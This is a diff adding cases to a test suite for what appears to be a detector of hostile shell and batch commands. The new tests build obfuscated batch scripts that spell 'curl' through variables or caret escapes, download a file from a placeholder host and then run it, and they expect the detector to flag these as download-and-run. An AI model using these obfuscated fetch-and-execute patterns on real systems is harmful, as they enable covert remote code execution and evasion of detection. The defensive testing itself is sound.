@@ -181,3 +181,17 @@ describe('steps that only resemble harm', () => {
 describe('a module that only formats its input', () => {
   passes({ 'joined to its flag': shell('echo "$1" | base64 -d | python -mjson.tool') });
 });
+
+describe('a program that a batch file spells in pieces', () => {
+  const fetching = (...lines: string[]) =>
+    batch(
+      ...lines.slice(0, -1),
+      `${lines.at(-1)} -o next.cmd https://a.example/n`,
+      'call next.cmd',
+    );
+  flags('download-and-run', {
+    'with variables': fetching('set a=cu', 'set "B=rl"', '%a%%b%'),
+    'with carets': fetching('c^ur^l'),
+  });
+  passes({ 'that only prints': fetching('set a=ec', 'set b=ho', '%a%%b%') });
+});
